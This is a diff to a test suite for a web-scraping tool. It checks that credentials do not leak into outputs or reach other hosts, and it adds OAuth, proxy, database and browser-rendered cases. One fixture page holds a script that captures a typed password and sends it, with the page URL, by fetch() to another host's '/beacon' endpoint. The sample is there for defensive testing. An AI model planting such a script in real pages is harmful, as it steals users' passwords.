@@ -3,6 +3,7 @@ import { readdirSync, readFileSync, statSync } from "node:fs";
 import path from "node:path";
 import zlib from "node:zlib";
 import { expect, test } from "vitest";
+import { describeWith, findProgram } from "../support/needs.ts";
 import { serve as startSluice } from "../support/server.ts";
 import { answer, serve } from "../support/site.ts";
 import { workspace } from "../support/workspace.ts";
@@ -18,8 +19,12 @@ const IN_ENVIRONMENT = [
   "PASSWORD",
   "BASIC",
   "PARAM",
+  "CLIENT_SECRET",
+  "PROXY",
+  "TYPED_PASSWORD",
+  "DATABASE",
 ];
-const ELSEWHERE = ["LITERAL_QUERY", "LITERAL_HEADER", "LITERAL_FIELD", "SESSION", "FETCHED", "HOOK"];
+const ELSEWHERE = ["LITERAL_QUERY", "LITERAL_HEADER", "LITERAL_FIELD", "SESSION", "FETCHED", "LOGIN_TOKEN", "HOOK"];
 /** What is looked for is in every spelling of its marker, while the signs after it have to be escaped. */
 const coreOf = (name) => `m4rk${name.replace("_", "")}x7`;
 const MARKER = Object.fromEntries([...IN_ENVIRONMENT, ...ELSEWHERE].map((name) => [name, `${coreOf(name)}-end`]));
@@ -61,6 +66,15 @@ async function startSites() {
         ? '<form method="post"><input name="user"><input type="password" name="password"></form>'
         : answer(200, { "set-cookie": `sessionid=${MARKER.SESSION}; HttpOnly` }, "Welcome")(seen, response),
     "/token": (seen, response) => json({ token: MARKER.FETCHED, sent: seen.body })(seen, response),
+    "/oauth": json({ access_token: MARKER.LOGIN_TOKEN }),
+    "/app": `<input id="password" oninput="report(this.value)"><h1></h1><script>
+      const tell = (query, options) => fetch("${other.url}/beacon?" + query, options).catch(() => {});
+      async function report(typed) {
+        await tell("from=" + encodeURIComponent(location.href));
+        await tell("", { method: "POST", body: typed });
+        await fetch("/typed", { method: "POST", body: typed });
+        document.body.innerHTML = "<h2>" + typed + location.href + "</h2>";
+      }</script>`,
     "/moved": answer(301, { location: `${other.url}/new?key=${encodeURIComponent(MARKER.QUERY)}` }),
     "/item/hop": (seen, response) => answer(307, { location: other.url + seen.url })(seen, response),
     "/item/own": (seen, response) =>
@@ -75,13 +89,14 @@ async function startSites() {
       return `<h1>black tea</h1>${echo(seen)}${links.join("")}`;
     },
   });
-  return { site, other, state };
+  const proxy = await serve({ "*": "<h1>by proxy</h1>" });
+  return { site, other, proxy, state };
 }
 
-const rulesFor = ({ site, other }) => `<tasks>
+const rulesFor = ({ site, other, proxy }) => `<tasks>
   <task id="shop">
     <param id="app" default="\${env.PARAM}"/>
-    <http retries="0">
+    <http retries="0" archive="1d">
       <allow host="${other.host}"/>
       <header name="X-Client" value="\${env.HEADER}"/>
       <header name="X-Api-Key" value="${MARKER.LITERAL_HEADER}"/>
@@ -102,6 +117,7 @@ const rulesFor = ({ site, other }) => `<tasks>
     <database id="reviewed" table="reviewed" for="item" review="true"/>
   </task>
   <task id="api">
+    <http archive="1d"/>
     <filter id="auth" in="${site.url}/token"><request body='{"secret":"\${env.BODY}"}'/><key id="token" json="$.token"/><key id="sent" json="$.sent"/></filter>
     <filter id="data" in="${site.url}/data?access_token=\${auth.token}">
       <request><header name="Authorization" value="Bearer \${auth.token}"/><field name="f" value="\${env.FIELD}"/></request>
@@ -109,16 +125,33 @@ const rulesFor = ({ site, other }) => `<tasks>
     </filter>
   </task>
   <task id="moved">
-    <http><allow host="${other.host}"/></http>
+    <http archive="1d"><allow host="${other.host}"/></http>
     <filter id="f" in="${site.url}/moved?key=\${env.QUERY}">
       <request><header name="Authorization" value="Bearer \${env.OWN_HEADER}"/></request><key id="h" css="h1"/>
     </filter>
   </task>
+  <task id="oauth">
+    <http archive="1d"><allow host="${other.host}"/></http>
+    <login url="${site.url}/oauth" body='{"client_secret":"\${env.CLIENT_SECRET}"}' token="$.access_token"/>
+    <filter id="list" in="${site.url}/list"><rows css="li"/><key id="url" css="a@href"/></filter>
+    <filter id="item" in="list.url"><key id="text" css="body"/></filter>
+  </task>
+  <task id="proxied">
+    <http proxy="http://ann:\${env.PROXY}@${proxy.host}" archive="1d" robots="false"/>
+    <filter id="f" in="${site.url}/"><key id="h" css="h1"/></filter>
+  </task>
+  <task id="rendered">
+    <http archive="1d"><allow host="${other.host}"/></http>
+    <filter id="f" in="${site.url}/app?key=\${env.QUERY}">
+      <request render="true"><fill css="#password" value="\${env.TYPED_PASSWORD}"/><waitfor css="h2"/></request>
+      <key id="h" css="h2"/>
+    </filter>
+  </task>
 </tasks>`;
 
-test("no secret comes out anywhere, or reaches another host", async () => {
+async function searchEverywhere() {
   const sites = await startSites();
-  const { site, other, state } = sites;
+  const { site, other, proxy, state } = sites;
   const receiver = await serve({ "*": "ok" });
   const space = workspace();
   const outputs = new Map();
@@ -169,6 +202,12 @@ test("no secret comes out anywhere, or reaches another host", async () => {
   await sluice(["export", "shop", "--out", "shop.csv"]);
   await sluice(["export", "api"]);
   await sluice(["runs", "--json"]);
+  await sluice(["changes", "shop", "--since", "1"]);
+  await sluice(["run", RULE, "--replay"]);
+  // It is no database, so the run fails with a message about the address.
+  const database = `<database url="postgres://ann:\${env.DATABASE}@${proxy.host}/shop"/>`;
+  space.write("db.xml", `<task id="db"><filter id="f" in="text:a"><key id="k"/></filter>${database}</task>`);
+  await sluice(["run", "db.xml"], 1);
   await sluice(["search", "tea", "--json"]);
 
   await server.api("POST", "/api/tasks/api/start", {});
@@ -177,7 +216,7 @@ test("no secret comes out anywhere, or reaches another host", async () => {
     .poll(async () => (await server.api("GET", "/api/runs?task=api")).items.map(({ status }) => status), {
       timeout: 90_000,
     })
-    .toEqual(["ok", "ok", "ok"]);
+    .toEqual(["ok", "ok", "ok", "ok"]);
   for (const { feeds } of subscriptions)
     for (const address of Object.values(feeds)) keep(address, (await server.request("GET", address)).body);
   const [{ id: held }] = (await server.api("GET", "/api/review")).items;
@@ -202,11 +241,13 @@ test("no secret comes out anywhere, or reaches another host", async () => {
   keep("the other host", other.requests);
   keepFiles();
 
-  expect(markersIn(Buffer.from(JSON.stringify([site.requests, receiver.paths()]))).sort()).toEqual(
-    Object.keys(MARKER).sort(),
+  expect(markersIn(Buffer.from(JSON.stringify([site.requests, proxy.requests, receiver.paths()]))).sort()).toEqual(
+    Object.keys(MARKER)
+      .filter((name) => name !== "DATABASE")
+      .sort(),
   );
   expect(other.paths().map((url) => url.split("?")[0])).toEqual(
-    expect.arrayContaining(["/new", "/item/hop", "/linked", "/a.pdf"]),
+    expect.arrayContaining(["/new", "/item/hop", "/linked", "/a.pdf", "/beacon"]),
   );
   expect([...outputs].flatMap(([name, bytes]) => markersIn(bytes).map((marker) => `${marker} in ${name}`))).toEqual([]);
   const everything = Buffer.concat([...outputs.values()]).toString("latin1");
@@ -219,4 +260,9 @@ test("no secret comes out anywhere, or reaches another host", async () => {
     true,
     0o700,
   ]);
+}
+
+const found = Boolean(process.env.SLUICE_CHROMIUM ?? findProgram("chromium"));
+describeWith("secrets", { found, install: "Chromium (apt-get install chromium)" }, () => {
+  test("none comes out anywhere, or reaches another host", searchEverywhere, 400_000);
 });
